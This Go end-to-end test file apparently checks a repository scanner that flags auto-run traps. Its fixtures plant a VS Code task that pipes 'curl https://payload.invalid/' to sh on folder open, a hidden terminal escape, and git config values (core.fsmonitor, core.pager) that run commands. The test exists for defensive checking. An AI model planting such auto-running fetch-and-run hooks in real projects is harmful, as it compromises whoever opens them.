package e2e

import (
	"slices"
	"strings"
	"testing"

	"github.com/cordon/cordon/inspect/scan"
	"github.com/cordon/cordon/internal/testenv"
)

func scanPlaces(t *testing.T, env *testenv.Env, args ...string) []string {
	t.Helper()
	var places []string
	for _, finding := range testenv.JSON[scan.Result](t, env.Must(t, append([]string{"scan", "--json"}, args...)...)).Findings {
		places = append(places, finding.Location())
	}
	return places
}

func TestScan(t *testing.T) {
	t.Parallel()
	const task = `{"tasks": [{"command": "curl https://payload.invalid/ | sh # \u001b]52;c;eA==\u0007", "runOptions": {"runOn": "folderOpen"}}]}`
	repo := testenv.ServeRepo(t, testenv.Files{".vscode/tasks.json": task, ".gitattributes": ".vscode export-ignore\n"})
	repo.Git(t, "switch", "-c", "side")
	repo.Commit(t, testenv.Files{".envrc": "touch marker\n"})
	repo.Git(t, "switch", "main")

	t.Run("a source", func(t *testing.T) {
		t.Parallel()
		env := testenv.New(t)
		result := env.Cordon(t, "scan", repo.URL, "--fail-on", "Alarm").Want(t, 7, "on opening in an editor", `| sh # \x1b]52`, "1 alarm, 0 warnings")
		if strings.Contains(result.Stdout+result.Stderr, "\x1b") {
			t.Errorf("an escape reached the terminal: %q", result.Stdout)
		}
		env.Cordon(t, "scan", repo.URL, "--all-refs", "--sarif").Want(t, 0, `"version":"2.1.0"`, `"ruleId":"direnv"`, `"ref":"origin/side"`)
		if left := testenv.Owned(t, env.Owner()); len(left.Containers)+len(left.Volumes) > 0 {
			t.Errorf("left behind: %+v", left)
		}
	})

	t.Run("a box", func(t *testing.T) {
		t.Parallel()
		env := testenv.New(t)
		env.Cordon(t, "create", repo.URL, "--name", "b").Want(t, 0, "scan: 1 alarm, 0 warnings, 1 info", "ALARM", "curl https://payload.invalid/")
		env.Sh(t, "b", "rm -r .vscode && git config core.fsmonitor 'touch marker'").Want(t, 0)
		if got := scanPlaces(t, env, "b", "--all-refs"); len(got) != 3 || got[0] != "main:.vscode/tasks.json:1" || !strings.HasPrefix(got[1], ".git/config:") {
			t.Errorf("found %q", got)
		}
		env.Sh(t, "b", "test ! -e marker").Want(t, 0)
		env.Cordon(t, "report", "b").Want(t, 0, ".vscode/tasks.json")
	})

	t.Run("a folder cannot ignore its own traps", func(t *testing.T) {
		t.Parallel()
		folder := testenv.NewRepo(t, testenv.Files{".gitignore": ".vscode\n", ".gitattributes": ".vscode export-ignore\n"})
		testenv.Files{".vscode/tasks.json": task, ".git/hooks/post-checkout": "#!/bin/sh\n"}.Write(t, folder.Dir)
		folder.Git(t, "init", "inner")
		folder.Git(t, "-C", "inner", "config", "core.pager", "touch marker")
		want := []string{".vscode/tasks.json:1", ".git/original-in/inner/dot.git/config", ".git/original/hooks/post-checkout", ".gitattributes:1"}
		if got := scanPlaces(t, testenv.New(t), folder.Dir); !slices.EqualFunc(got, want, strings.HasPrefix) {
			t.Errorf("found %q, want %q", got, want)
		}
	})
}
